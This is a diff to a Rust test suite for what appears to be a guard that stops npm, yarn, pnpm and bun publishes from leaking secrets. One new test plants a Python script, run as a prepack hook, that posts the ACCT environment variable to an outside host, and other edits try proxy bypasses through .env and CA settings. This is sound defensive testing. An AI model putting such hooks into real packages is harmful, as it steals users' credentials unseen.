@@ -74,6 +74,21 @@ fn an_upload_that_is_tried_again_is_logged_once() {
 }
 
 #[test]
+fn under_run_a_package_is_judged_once_and_its_scripts_requests_still_are() {
+    let world = with_package(Publishing::new());
+    world.config(json!({ "routes": { "publish": false } }));
+    world.publishes("looselips run -- npm publish");
+    world.config(json!({}));
+    world.refuses("looselips run -- npm publish", &[IN_PACKAGE]);
+    world.write(
+        "post.py",
+        "import os, urllib.request as u; u.urlopen('http://' + os.environ['PLAIN'], os.environ['ACCT'].encode())",
+    );
+    world.sh("npm pkg set 'scripts.prepack=python3 post.py'");
+    world.refuses("looselips run -- npm publish", &["private term"]);
+}
+
+#[test]
 fn a_release_script_is_watched_though_it_meets_no_shim() {
     let world = with_package(Publishing::new());
     world.sh(r#"mkdir member; mv package.json source member
@@ -87,7 +102,7 @@ fn a_release_script_is_watched_though_it_meets_no_shim() {
 fn yarn_classic_is_judged_even_in_what_it_takes_for_no_dry_run() {
     let world = with_package(Publishing::new());
     world.refuses("yarn publish --non-interactive --dry-run", &[IN_PACKAGE]);
-    keeps_the_users_proxy(&world, "yarn publish --non-interactive");
+    keeps_the_users_proxy(&world, r#"NODE_EXTRA_CA_CERTS="$ROOT/ca.pem" yarn publish --non-interactive"#);
 }
 
 #[test]
@@ -102,6 +117,7 @@ fn pnpm_is_judged_whatever_it_is_told_of_proxies() {
 #[test]
 fn bun_is_judged_with_its_own_authority_and_proxy() {
     let world = with_package(Publishing::new());
+    world.sh("echo NO_PROXY=127.0.0.1 > .env; echo no_proxy=127.0.0.1 >> .env");
     judges_what_is_built(&world, "bun publish");
     world.sh(r#"sed -i "s|^registry=.*|registry=https://$SECURE/|" ~/.npmrc"#);
     assert_ne!(world.guarded("bun publish").status, 0, "a server that bun would not trust was trusted");
